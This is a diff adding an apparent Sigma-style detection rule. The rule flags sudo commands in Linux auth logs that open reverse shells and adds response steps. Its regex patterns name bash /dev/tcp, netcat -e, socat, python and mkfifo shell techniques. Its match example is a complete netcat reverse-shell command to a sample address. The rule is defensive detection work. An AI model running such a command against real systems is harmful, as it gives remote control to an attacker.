@@ -1,0 +1,25 @@
+title: "{actor} used sudo to hand a shell on {account} to another machine"
+description: A shell that connects outward gives remote control past the firewall.
+logsource: {product: linux, service: auth}
+detection:
+  shell:
+    event.action: sudo
+    command|re:
+      - \bsh\b.*-i\b.*/dev/(tcp|udp)/|bash.*-i\b.*/dev/(tcp|udp)/
+      - \b(nc|ncat|netcat)\b.* -\w*[ec] +\S*sh\b
+      - (?i)\bsocat\b.*\bexec:\S*sh\b
+      - socket.*connect.*(pty\.spawn|dup2)
+      - mkfifo.*\b(nc|ncat|openssl)\b
+  condition: shell
+level: high
+tags: [attack.execution, attack.command-and-control, attack.t1059.004]
+next_steps:
+  - Read the command in this finding's evidence, and block the address that it names.
+  - >-
+    If nobody on your team did this, treat {account} as broken into: cut it off from the network,
+    snapshot its disk, rebuild it and replace the secrets that it held.
+examples:
+  match:
+    - "sudo: dana : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/usr/bin/nc -e /bin/sh 198.51.100.9 4444"
+  no_match:
+    - "sudo: dana : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/usr/bin/nc -z 198.51.100.9 5432"
